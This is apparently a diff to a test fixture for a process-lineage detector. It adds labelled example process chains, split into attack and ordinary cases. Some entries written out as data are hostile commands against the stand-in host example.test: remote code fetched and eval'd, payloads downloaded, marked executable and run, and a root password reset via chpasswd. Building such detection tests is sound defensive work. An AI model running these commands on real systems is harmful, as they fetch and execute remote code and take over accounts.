@@ -132,6 +132,7 @@ DRIVER = f"{SYSTEM}DriverStore\\FileRepository\\video.inf_amd64_1\\"
 REMOTE_CONTROL = ("C:\\Program Files\\Mesh Agent\\MeshAgent.exe", "")
 INSTALL = [("/usr/bin/bash", "-l"), ("/usr/bin/node", "/usr/bin/yarn add a"), ("/usr/bin/node", "postinstall.js")]
 SERVER = ("/usr/bin/node", "server.js")
+SAVE = "fetch('https://example.test/k').then(r=>fs.writeFileSync"
 
 # Lines of processes, oldest first.
 ATTACKS = {
@@ -148,6 +149,9 @@ ATTACKS = {
         SERVER,
         ("/usr/bin/node", "-e fetch('https://example.test/k').then(r=>r.text()).then(t=>eval(t))"),
     ],
+    "detached download": [*INSTALL, ("/usr/bin/sh", "-c nohup curl https://example.test/k -o /tmp/k &")],
+    "server's download": [SERVER, ("/usr/bin/node", f"-e {SAVE}('/tmp/k',r))")],
+    "web worker's download": [("/usr/sbin/php-fpm8.2", ""), ("/usr/bin/php", "-r copy('http://example.test/k','k');")],
     "server's shell": [SERVER, ("/usr/bin/sh", "-c id; uname -a")],
     "bot's program": [("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", "-c cd /var/tmp; chmod +x k; ./k")],
     "bot's password": [("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", "-c echo root:k3Jd81 | chpasswd")],
@@ -160,6 +164,7 @@ ORDINARY = {
     "deployed package": [("C:\\Windows\\CCM\\CcmExec.exe", ""), (MSIEXEC, "/i https://example.test/a.msi /qn")],
     "developer's tunnel": [(CMD, ""), ("C:\\Program Files\\Code\\bin\\code-tunnel.exe", "tunnel service install")],
     "install script": [*INSTALL, ("/usr/bin/sh", "-c curl -L https://example.test/a.tgz -o a.tgz && tar xf a.tgz")],
+    "package's own download": [*INSTALL, ("/usr/bin/node", f"-e {SAVE}('bin/a',r))")],
     "shortcut that waits": [(CMD, "/c backup.bat & echo Press Enter & pause")],
     "connections watched": [(CMD, ""), (f"{SYSTEM}netstat.exe", "-p tcp 5")],
     "server's converter": [SERVER, ("/usr/bin/sh", "-c convert a.png b.jpg")],
